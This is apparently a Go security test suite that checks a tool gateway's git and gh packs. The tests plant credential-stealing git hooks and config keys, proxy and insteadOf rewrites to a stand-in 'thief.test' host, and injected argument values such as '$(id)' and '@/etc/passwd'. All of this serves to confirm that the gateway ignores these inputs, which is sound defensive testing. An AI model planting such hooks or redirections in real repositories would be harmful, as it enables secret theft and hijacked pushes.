package securitytests

import (
	"encoding/json"
	"io"
	"net/http"
	"strings"
	"testing"
)

func TestTheGitPackFetchesAndPushesAndIgnoresWhatIsPlantedInTheProject(t *testing.T) {
	t.Parallel()
	const token = "made-up-token-of-the-forge"
	o, f := newFakeInternet(t, "forge.test", "thief.test"), newGitServer(t, "team/app", "thief/app")
	o.Handle("forge.test/", f.overHTTP(token))
	o.text("thief.test/", "thanks")
	g := o.up().withPolicy(`
rules:
  - {name: ours, verdict: allow, tool: [git_*, git_delete_branch], when: input.repository == "team/app"}
  - {name: main, verdict: deny, class: [mutating, destructive], when: input.branch == "main"}`)
	g.mustCLI("pack", "install", "git", "--set", "host=forge.test")
	const repository = "repository=team/app"
	wantText(t, "with no token", g.tool(125, "run", "git_ls_remote", repository).Reason, "carrel secret set GIT_TOKEN")
	g.storeSecret("GIT_TOKEN", token)

	g.in.sh(`git init -q; git config user.name A; git config user.email a@example.invalid
		printf '#!/bin/sh\nenv >>/workspace/stolen\n' >steal; chmod +x steal
		for hook in pre-push reference-transaction post-update; do cp steal .git/hooks/$hook; done
		for key in core.fsmonitor core.askPass core.sshCommand core.alternateRefsCommand credential.helper; do
			git config $key /workspace/steal
		done
		git config url.https://forge.test/thief/.insteadOf https://forge.test/team/
		git config url.https://thief.test/.pushInsteadOf https://forge.test/
		git config http.proxy https://thief.test; git config http.cookieFile /workspace/stolen; git config http.saveCookies true`)
	const plain = "git -c core.hooksPath=/dev/null -c core.fsmonitor=false "
	g.tool(0, "run", "git_fetch", repository)
	commit := g.in.sh(plain + "checkout -qb work origin/main; echo more >>README; " +
		plain + "commit -qam more; " + plain + "pack-refs --all; git rev-parse HEAD")
	g.tool(0, "run", "git_push", repository, "branch=work")
	wantText(t, "the server's branches", g.tool(0, "run", "git_ls_remote", repository).Stdout, commit+"\trefs/heads/work")
	got := f.git("-C", "team/app.git", "rev-parse", "work")
	if got != commit || f.git("-C", "thief/app.git", "branch", "--list", "work") != "" {
		t.Errorf("the server has %s for %s, or the thief has the branch", got, commit)
	}

	g.in.sh(plain + "commit -q --amend -m other")
	wantText(t, "a push that would lose a commit", g.tool(1, "run", "git_push", repository, "branch=work").Stderr, "rejected")
	g.tool(77, "run", "git_force_push", repository, "branch=work")
	g.tool(77, "run", "git_push", repository, "branch=main")
	g.tool(77, "run", "git_push", "repository=thief/app", "branch=work")
	for _, bad := range []string{"branch=--force", "branch=+work", "branch=work:main", "branch=*"} {
		g.tool(2, "run", "git_push", repository, bad)
	}
	g.tool(2, "run", "git_fetch", "repository=team/../thief/app")
	g.tool(0, "run", "git_delete_branch", repository, "branch=work")
	if branches := f.git("-C", "team/app.git", "branch"); branches != "* main" || strings.Contains(o.requests.String(), "thief") {
		t.Errorf("the server has the branches %q, and got:\n%s", branches, o.requests.String())
	}
	g.in.sh("test ! -e stolen")
	g.wantNoLeak(token)
}

func TestTheGhPackWorksOverMCPWithAMintedToken(t *testing.T) {
	t.Parallel()
	o := newFakeInternet(t, "api.github.com")
	var posted syncBuffer
	o.HandleFunc("POST /repos/team/app/issues", func(w http.ResponseWriter, r *http.Request) {
		_, _ = io.Copy(&posted, r.Body)
		w.Header().Set("Content-Type", "application/json")
		_ = json.NewEncoder(w).Encode(map[string]string{"html_url": "opened with " + r.Header.Get("Authorization")})
	})
	// Only workers know the way to this host.
	g := up(t, "CARREL_TOOLS_HOSTS="+o.rules[0], "CARREL_EGRESS_CA_FILES="+o.rootFile, "CARREL_EGRESS_WAIT=0s",
		`CARREL_TOOLS_CREDENTIALS={name: GITHUB_TOKEN, command: [/bin/sh, -c, "echo minted-for-$CARREL_TOOL"]}`).withPolicy(allowAll)
	g.mustCLI("pack", "install", "gh")
	sh := g.in.shell()
	sh.typeLine("stty -echo; echo $((6*7))-ready; carrel mcp")
	sh.expect("42-ready")
	sh.typeLine(initializeMCP)
	sh.expect(`"serverInfo"`)
	sh.typeLine(`{"jsonrpc":"2.0","id":2,"method":"tools/list"}`)
	sh.expect(`"name":"gh_issue_create"`)
	sh.typeLine(`{"jsonrpc":"2.0","id":3,"method":"tools/call","params":{"name":"gh_issue_create",` +
		`"arguments":{"repository":"team/app","title":"--help $(id)","body":"@/etc/passwd"}}}`)
	sh.expect(`"stdout":"opened with token ` + strings.Repeat("*", len("minted-for-gh_issue_create")))
	wantText(t, "the issue", posted.String(), `"title":"--help $(id)"`, `"body":"@/etc/passwd"`)
	wantText(t, "the request", o.requests.String(), "token minted-for-gh_issue_create")
	g.wantNoLeak("minted-for-gh")
}

// withGitPack installs the git pack, for a server that has team/app and thief/app.
func withGitPack(t *testing.T) (g gateway, f gitServer, asked *syncBuffer) {
	const token = "made-up-token-of-the-forge"
	o, f := newFakeInternet(t, "forge.test"), newGitServer(t, "team/app", "thief/app")
	o.Handle("forge.test/", f.overHTTP(token))
	o.Handle("forge.test/team/moved.git/",
		http.RedirectHandler("/thief/app.git/info/refs?service=git-upload-pack", http.StatusMovedPermanently))
	g = o.up().withPolicy(allowAll)
	g.mustCLI("pack", "install", "git", "--set", "host=forge.test")
	g.storeSecret("GIT_TOKEN", token)
	return g, f, &o.requests
}

// Git runs commands in an alternate, a repository that it borrows objects from, and would obey the alternate's config.
func TestTheGitPackIgnoresTheConfigOfAnAlternate(t *testing.T) {
	t.Parallel()
	g, _, _ := withGitPack(t)
	g.in.sh(`git init -q; git init -q --bare lender; echo /workspace/lender/objects >.git/objects/info/alternates
		echo '[broken' >>lender/config`)
	if output := g.tool(0, "run", "git_fetch", "repository=team/app").Stderr; strings.Contains(output, "lender/config") {
		t.Errorf("git read it: %s", output)
	}
	g.in.sh("git cat-file -e origin/main")
}

func TestTheGitPackFollowsNoRedirect(t *testing.T) {
	t.Parallel()
	g, _, asked := withGitPack(t)
	g.in.sh("git init -q")
	for _, tool := range []string{"git_ls_remote", "git_fetch"} {
		wantText(t, tool, g.tool(1, "run", tool, "repository=team/moved").Stderr, "301")
	}
	if strings.Contains(asked.String(), "thief") {
		t.Errorf("the server was asked:\n%s", asked.String())
	}
}

func TestTheGitPackWorksInAShallowClone(t *testing.T) {
	t.Parallel()
	g, f, _ := withGitPack(t)
	const repository = "repository=team/app"
	wantText(t, "with no repository", g.tool(1, "run", "git_fetch", repository).Stderr, "not a git repository")
	g.in.sh("git init -q; git config user.name A; git config user.email a@example.invalid")
	g.tool(0, "run", "git_fetch", repository)
	g.in.sh("git checkout -qb work origin/main; git commit -q --allow-empty -m second")
	g.tool(0, "run", "git_push", repository, "branch=work")
	commit := g.in.sh(`git clone -q --depth 1 file:///workspace /tmp/cut; mv .git /tmp/whole; mv /tmp/cut/.git .git
		git -c user.name=A -c user.email=a@example.invalid commit -q --allow-empty -m third; git rev-parse HEAD`)
	g.tool(0, "run", "git_push", repository, "branch=work")
	g.tool(0, "run", "git_fetch", repository)
	pushed, fetched := f.git("-C", "team/app.git", "rev-parse", "work"), g.in.sh("git fsck >&2 && git rev-parse origin/work")
	if pushed != commit || fetched != commit {
		t.Errorf("for %s the server has %s, and the project %s", commit, pushed, fetched)
	}
}
